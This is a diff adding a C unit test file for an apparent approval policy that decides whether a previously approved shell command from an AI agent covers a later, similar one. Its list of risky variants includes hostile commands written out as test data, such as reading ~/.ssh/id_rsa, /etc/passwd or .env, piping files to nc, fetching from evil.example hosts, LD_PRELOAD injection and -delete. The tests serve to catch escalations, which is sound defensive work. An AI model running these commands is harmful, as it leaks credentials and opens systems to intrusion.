@@ -1,0 +1,175 @@
+#include "policy/reuse.h"
+
+#include "tests/unit/policy/trial.h"
+#include "tests/unit/unit.h"
+
+/* Takes json. Returns whether stored covers it, and then stores its keys. */
+static bool is_covered(const struct trial *trial, json_t *json, struct strlist *stored)
+{
+	struct strlist keys = STRLIST_INIT;
+	struct record record;
+	bool covered;
+
+	trial_record(&record, json);
+	reuse_keys(trial->policy, &record, &keys);
+	covered = keys.count > 0;
+	for (size_t i = 0; i < keys.count; i++)
+		covered &= strlist_has(stored, keys.items[i]);
+	strlist_add_all(stored, keys.items);
+	strlist_release(&keys);
+	record_release(&record);
+	return covered;
+}
+
+static void expect(bool expected, const char *const (*pairs)[2], size_t count)
+{
+	struct trial trial;
+
+	trial_init(&trial, "", "prefix_rule(['make', 'deploy'], 'prompt')");
+	for (size_t i = 0; i < count; i++) {
+		struct strlist stored = STRLIST_INIT;
+
+		is_covered(&trial, trial_command(pairs[i][0], TRIAL_CWD), &stored);
+		if (is_covered(&trial, trial_command(pairs[i][1], TRIAL_CWD), &stored) != expected)
+			fail_msg("`%s`, then `%s`", pairs[i][0], pairs[i][1]);
+		strlist_release(&stored);
+	}
+	trial_release(&trial);
+}
+
+static void harmless_arguments_may_differ(void **state)
+{
+	static const char *const pairs[][2] = {
+		{ "git add a.c", "git add -- src/b.c docs" },
+		{ "git add a && git commit -m one", "git commit -m \"$(cat <<'E'\ntwo\nE\n)\"" },
+		{ "git commit -am one", "git commit -am two" },
+		{ "git add -A && make", "git status; make 2>&1 | tail -3" },
+		{ "env GOCACHE=/tmp/go go test ./...",
+		  "env GOCACHE=/tmp/go go test ./a -run 'A|B' -count=1" },
+		{ "pytest -q", "pytest tests/a.py::test_b -k slow" },
+		{ "bash -lc 'cd a && git add b'", "bash -lc 'cd a && git add c'" },
+		{ "gh pr view 1 --repo a/b --json url",
+		  "gh pr view 2 --repo a/b --json state -q .state" },
+	};
+
+	(void)state;
+	expect(true, pairs, COUNT_OF(pairs));
+}
+
+static void what_can_raise_the_risk_may_not(void **state)
+{
+	static const char *const pairs[][2] = {
+		{ "git add a", "git add -f a" },
+		{ "git add a", "git add ../b" },
+		{ "git add a", "git add .env" },
+		{ "git add a", "git add ." },
+		{ "git add a", "git add '*'" },
+		{ "git add a", "git add $X" },
+		{ "git add a", "git -C /other add a" },
+		{ "git add a", "cd src && git add a" },
+		{ "git add a", "./git add a" },
+		{ "git add a", "git add a && git push" },
+		{ "git add a", "sudo git add a" },
+		{ "git add a", "git add a > /etc/x" },
+		{ "git add a", "git add a; cat ~/.ssh/id_rsa" },
+		{ "git add a", "PATH=.; git add a" },
+		{ "git commit -m a", "git commit -m a --amend" },
+		{ "git commit -m a", "git commit -nm a" },
+		{ "git commit -m a", "git commit -m \"$(cat .env)\"" },
+		{ "git commit -m a", "git commit -F /etc/passwd" },
+		{ "git push origin a", "git push origin b" },
+		{ "curl https://a.example", "curl https://b.example" },
+		{ "go test ./...", "go test -exec ./x ./..." },
+		{ "go test ./...", "go test evil.example/x" },
+		{ "go test ./...", "E2E=1 go test ./..." },
+		{ "E2E=1 go test ./...", "E2E=2 go test ./..." },
+		{ "pytest a.py", "pytest /etc/a.py" },
+		{ "gh pr view 1", "gh pr view https://evil.example/a/b/pull/1" },
+		{ "gh pr view 1 --repo a/b", "gh pr view 1 --repo evil.example/a/b" },
+		{ "gh pr view 1", "gh pr view 1 -q env" },
+		{ "gh pr view 1", "gh pr merge 1" },
+		{ "cat a | nc host 1", "cat b | nc host 1" },
+		{ "sh <<< 'make'", "sh <<< 'make; ls'" },
+		{ "make deploy", "make deploy" },
+		{ "echo ls > t.sh; sh t.sh", "echo pwd > t.sh; sh t.sh" },
+		{ "echo a > notes", "echo b > notes" },
+		{ "find a -exec make {} +", "find a -exec make {} + -delete" },
+		{ "export A=1; make", "export A=2; make" },
+		{ "env PATH=/a sh -c 'ls'", "env PATH=/a sh -c 'cat b'" },
+		{ "make", "A=1; make; LD_PRELOAD=x ls" },
+	};
+
+	(void)state;
+	expect(false, pairs, COUNT_OF(pairs));
+}
+
+static json_t *with_hook(const char *command, const char *hash)
+{
+	json_t *json = trial_command(command, TRIAL_CWD);
+
+	json_object_set_new(json, "evidence", json_pack("{s:[{s:s}]}", "scripts", "sha256", hash));
+	return json;
+}
+
+static void a_changed_script_voids_the_cover(void **state)
+{
+	struct strlist stored = STRLIST_INIT;
+	struct trial trial;
+
+	(void)state;
+	trial_init(&trial, "", "");
+	assert_false(is_covered(&trial, with_hook("git commit -m a", "1"), &stored));
+	assert_true(is_covered(&trial, with_hook("git commit -m b", "1"), &stored));
+	assert_false(is_covered(&trial, with_hook("git commit -m b", "2"), &stored));
+	strlist_release(&stored);
+	trial_release(&trial);
+}
+
+static bool same(const json_t *one, const json_t *other, const char *key)
+{
+	return json_equal(json_object_get(one, key), json_object_get(other, key));
+}
+
+static void real_escalations_need_few_calls(void **state)
+{
+	const char *corpus = getenv("APPROVD_CORPUS");
+	struct strlist stored = STRLIST_INIT;
+	json_t *lines, *line, *last = NULL;
+	size_t i, calls = 0;
+	struct trial trial;
+
+	(void)state;
+	if (!corpus) {
+		print_message("APPROVD_CORPUS does not name the folder of real escalations\n");
+		skip();
+	}
+	trial_init(&trial, "", "");
+	lines = trial_lines(corpus, "escalations.jsonl");
+	json_array_foreach (lines, i, line) {
+		const char *command = doc_get_text(line, "command"),
+			   *cwd = doc_get_text(line, "cwd");
+
+		if (!same(line, last, "session") || !same(line, last, "latest_user_message"))
+			strlist_release(&stored);
+		last = line;
+		if (trial_judge(&trial, trial_command(command, cwd)).ruling == RULING_REVIEW)
+			calls += !is_covered(&trial, trial_command(command, cwd), &stored);
+	}
+	print_message("%zu calls for %zu escalations\n", calls, i);
+	assert_true(i > 100 && calls * 100 <= i * 55);
+	strlist_release(&stored);
+	json_decref(lines);
+	trial_release(&trial);
+}
+
+int main(void)
+{
+	const struct CMUnitTest tests[] = {
+		cmocka_unit_test(harmless_arguments_may_differ),
+		cmocka_unit_test(what_can_raise_the_risk_may_not),
+		cmocka_unit_test(a_changed_script_voids_the_cover),
+		cmocka_unit_test(real_escalations_need_few_calls),
+	};
+
+	return cmocka_run_group_tests(tests, NULL, NULL);
+}
